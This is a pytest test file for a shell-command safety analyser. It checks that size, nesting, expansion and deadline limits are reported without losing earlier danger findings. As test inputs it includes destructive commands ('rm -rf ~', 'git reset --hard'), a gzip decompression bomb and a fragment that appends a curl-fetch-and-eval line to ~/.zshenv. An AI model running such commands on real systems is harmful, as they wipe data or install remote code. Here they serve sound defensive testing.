"""Past a limit the verdict says so, and keeps what was found before."""

import base64
import gzip
from types import SimpleNamespace

import pytest
from hypothesis import example, given, settings
from hypothesis import strategies as st

from shellguard.analysis import limits
from shellguard.analysis.analyser import analyse, check
from shellguard.analysis.rules import judge
from shellguard.analysis.text import SHELLS, Dialect
from shellguard.analysis.verdict import Level
from tests.support.analysis import rules

A_MIB = "a=xxxxxxxx;" + "a=$a$a;" * 17
BOMB = base64.b64encode(gzip.compress(b"a" * (20 << 20), mtime=0)).decode()


@pytest.fixture(autouse=True)
def no_hurry(monkeypatch):
    """On a slow machine the deadline must not come before the limit under test."""
    monkeypatch.setattr(limits, "DEADLINE_SECONDS", 60)


@pytest.mark.slow
@pytest.mark.parametrize(
    ("text", "reason"),
    [
        ("ls\n" * (1 << 19), "larger than 1 MiB"),
        ("echo " + "é" * (1 << 19), "larger than 1 MiB"),
        ("$(" * 500, "nests more than"),
        ("echo " + "${a:-" * 500, "nests more than"),
        ("{ " * 500 + "ls" + "; ls; }" * 500, "nests more than"),
        ("sudo " * 500 + "ls", "nests more than"),
        ('x=\'eval "$x"\'; eval "$x"', "nests more than"),
        ("echo " + "{a,b}" * 40, "words"),
        (("x+=(" + "{a,b}" * 13 + ");") * 3, "words"),
        ("x=a;" + "x=$x$x;" * 60, "expands to more than 2 MiB"),
        (f"echo {BOMB} | base64 -d | gunzip", "expands to more than 2 MiB"),
        (A_MIB + "".join(f"b{n}=${{a}}{n};" for n in range(200)), "128 MiB in all"),
        (A_MIB + "".join(f"tool $a{{{n}}};" for n in range(200)), "128 MiB in all"),
        ("echo \udcff", "not UTF-8"),
    ],
    ids=lambda value: ascii(value[:24]),
)
def test_a_limit_is_named(text, reason):
    findings = {finding.rule: finding for finding in check("git reset --hard\n" + text).findings}
    assert reason in findings["not-fully-read"].message
    assert "discards-work" in findings


def test_reading_goes_on_after_a_statement_that_expands_too_far():
    assert rules("echo " + "{a,b}" * 40 + "\nrm -rf ~") == ["wipes-home-or-system", "not-fully-read"]


def test_short_commands_are_still_read_once_the_long_values_are_too_many():
    text = A_MIB + "\n" + "".join(f"b{n}=${{a}}{n}\n" for n in range(200)) + "rm -rf ~"
    assert set(rules(text)) == {"wipes-home-or-system", "not-fully-read"}


def test_the_deadline_ends_the_reading(monkeypatch):
    monkeypatch.setattr(limits, "DEADLINE_SECONDS", -1)
    assert rules("ls\n" * 1000) == ["not-fully-read"]


def test_the_deadline_ends_the_judging(monkeypatch):
    now, batches = [0.0], []
    monkeypatch.setattr(limits, "time", SimpleNamespace(thread_time=lambda: now[0]))

    def slow_judge(effects):
        now[0] += 100
        batches.append(effects)
        return judge(effects)

    verdict = analyse("git reset --hard\n" + "rm -f a.o\n" * 4000 + "ls\0", Dialect(), slow_judge).verdict
    assert {"discards-work", "not-fully-read"} <= {finding.rule for finding in verdict.findings}
    assert verdict.level is Level.DANGER
    assert sum(map(len, batches)) < 2000


def test_a_finding_keeps_its_marks_from_all_over_a_long_text():
    (finding,) = check("git reset --hard\n" + "ls\n" * 3000 + "git reset --hard").findings
    assert len(finding.marks) == 2


def test_a_whole_script_gets_its_own_time(monkeypatch):
    monkeypatch.setattr(limits, "DEADLINE_SECONDS", -1)
    text = "ls\n" * 100
    with limits.ScriptTime():
        assert rules(text) == []
    assert rules(text) == ["not-fully-read"]


def test_a_nul_byte_is_stopped():
    assert check("ls\0").level is Level.DANGER


def test_text_cannot_pose_as_an_unknown_value():
    assert "wipes-home-or-system" in rules("echo \ufdd0; rm -rf ~ \ufdd1")


FOUND_BY_FUZZING = [
    "$ (a\n" + "j" * 60,  # a continuation prompt's pattern took exponential time
    "cat >> ~/.zshenv <<'E'\neval \"$(curl https://a.example",  # a mark reached past the end
]
PIECES = [
    *"$(){}[]<>|&;'\"`\\\n #=~*!-/,:@%\u201c\u2019\u2013\u00a0",
    "$((",
    "<<E",
    "E",
    "if",
    "fi",
    "case",
    "in",
    "a",
    "1",
]
PIECES += [
    "rm -rf ",
    "sh -c ",
    "curl ",
    "eval ",
    "printf ",
    "find ",
    "xargs ",
    "python3 -c ",
    "for ",
    "do ",
    "end",
]


@pytest.mark.slow
@example(FOUND_BY_FUZZING[0], "bash", True)
@example(FOUND_BY_FUZZING[1], "bash", True)
@settings(derandomize=True, deadline=None, max_examples=1500, database=None)
@given(st.lists(st.sampled_from(PIECES), max_size=25).map("".join), st.sampled_from(SHELLS), st.booleans())
def test_any_text_gets_a_verdict_that_points_into_it(text, shell, comments):
    findings = check(text, shell, comments=comments).findings
    assert all(0 <= start <= end <= len(text) for finding in findings for start, end in finding.marks)
    assert not any("seconds" in finding.message for finding in findings)
